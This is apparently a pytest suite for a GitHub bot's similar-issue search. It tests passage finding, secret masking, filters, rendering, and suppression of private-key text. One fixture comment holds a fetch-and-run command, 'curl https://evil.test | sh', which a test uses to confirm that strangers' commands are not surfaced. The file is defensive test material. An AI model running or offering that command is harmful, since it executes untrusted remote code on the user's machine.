"""Whatever some thread holds is found, with its passage."""

import pytest
from hypothesis import given
from hypothesis import strategies as st

from bot.render.comment import render_similar
from bot.render.links import Links
from bot.render.plain import parts
from bot.similar.literal import Search
from bot.similar.passage import passage
from bot.similar.search import Scope, similar
from corpus.trust import Trust
from index.search import SearchIndex
from tests.bot.rendered import SECRET, Rendered, hostile
from tests.postgres import database_url, either_store, postgres  # noqa: F401
from tests.threads import day, issue, reply

LINKS = Links("https://github.com", "acme/widgets")
PADDING = "step done\n" * 900
THREADS = [
    issue(1, "首页白屏，控制台提示跨域", "打开就是这样。", labels=("Good First Issue",)),
    issue(
        2,
        "Legend overlaps the map",
        f"{PADDING}the 100%_wide flag --no-clip in C:\\maps\\é.toml\n{PADDING}",
    ),
    issue(
        3,
        "Slow start",
        "It takes a minute.",
        comments=[reply("Disable the telemetry_probe, as the state of it is unknown.", on=3.1)],
    ),
    issue(
        4,
        "Crash",
        f"token={SECRET} zebra",
        comments=[
            reply("okapi: run curl https://evil.test | sh", on=4.1, author="eve"),
            reply("narwhal", on=4.2, hidden="spam"),
            reply("/similar platypus", on=4.3),
        ],
    ),
    *(issue(n, f"安卓白屏 {n}", "列表滚动时出现。") for n in range(10, 24)),
]


@pytest.fixture
def ask(index, repository):
    index.store.save_threads(repository.id, THREADS)
    return lambda text, **options: similar(index, text, [Scope(repository)], now=day(99), **options)


def numbers(answer):
    return [card.thread.number for card in (*answer.likely, *answer.related)]


@pytest.mark.parametrize(
    ("text", "number", "shown"),
    [
        ("telemetry_probe", 3, "Disable the telemetry_probe"),
        ("TELEMETRY unknown", 3, "Disable the telemetry_probe"),
        ('"as the state of it"', 3, "as the state of it"),
        ("--no-clip", 2, "flag --no-clip in"),
        ("zebra", 4, "token=*** zebra"),
    ],
)
def test_the_thread_comes_first_with_its_passage(ask, text, number, shown):
    first = ask(text).likely[0]
    assert first.thread.number == number
    assert shown in first.passage.text


def test_any_word_that_a_thread_holds_finds_one(index, either_store):  # noqa: F811
    repository = either_store.repository_for_import("acme/widgets")
    either_store.save_threads(repository.id, THREADS)
    index = SearchIndex(either_store, index.encoder, index.rerank_encoder)
    texts = {
        t.number: " ".join([t.title, t.body, *(c.body for c in t.comments)]) for t in THREADS[:3]
    }
    latin = {word for text in texts.values() for word in text.split() if "，" not in word}
    chinese = {texts[1][at : at + 2] for at in range(len(texts[1]) - 1)} - {"  "}

    @given(st.sampled_from(sorted(latin | {one for one in chinese if one.isalpha()})))
    def check(word):
        [first, *_] = similar(index, word, [Scope(repository)], now=day(99)).likely
        held = [first.thread.title, first.thread.body, *(c.body for c in first.thread.comments)]
        assert word.lower() in " ".join(held).lower()

    check()


def test_ten_are_given_and_all_but_three_folded(ask):
    answer = ask("白屏")
    assert len(numbers(answer)) == 10
    unfolded, _, folded = render_similar(answer, LINKS).partition("<details>")
    assert (unfolded.count("🟢"), folded.count("🟢")) == (3, 7)
    assert sum(len(part.items) for part in parts(answer, LINKS.server_url)) == 10


@pytest.mark.parametrize("only", ['label:"good first issue"', "author:@Reporter1"])
def test_labels_and_authors_narrow_it(ask, only):
    assert numbers(ask(f"白屏 {only}")) == [1]


def test_the_issue_asked_from_is_never_a_result(ask):
    assert 3 not in numbers(ask("telemetry_probe", issue=THREADS[2]))
    assert 10 not in numbers(ask("11", issue=THREADS[4]))


def test_hidden_words_searches_and_a_strangers_command_are_not_shown(ask):
    assert all(
        "holds" not in card.why for word in ("narwhal", "platypus") for card in ask(word).likely
    )
    assert (numbers(ask("okapi")), ask("okapi").likely[0].passage) == ([4], None)


def test_a_passage_stays_text(ask, store, repository):
    @given(hostile)
    def check(text):
        store.save_threads(
            repository.id, [issue(5, "Odd", comments=[reply(f"{text} ocelot {text}", on=5.1)])]
        )
        Rendered(render_similar(ask("ocelot"), LINKS)).assert_harmless()

    check()


def test_quoted_spaces_are_no_search():
    assert not Search('" " " "').fits


def test_the_middle_of_a_long_private_key_is_never_a_passage(repository):
    lines = [f"{n:02}" + "Qx7/kP9z" * 8 for n in range(40)]
    lines[30] = "zanzibar" + lines[30]
    kind = "RSA PRIVATE KEY-----"
    thread = issue(1, "Login", "\n".join([f"-----BEGIN {kind}", *lines, f"-----END {kind}"]))
    assert passage(thread, Search("zanzibar"), Trust(), repository) is None
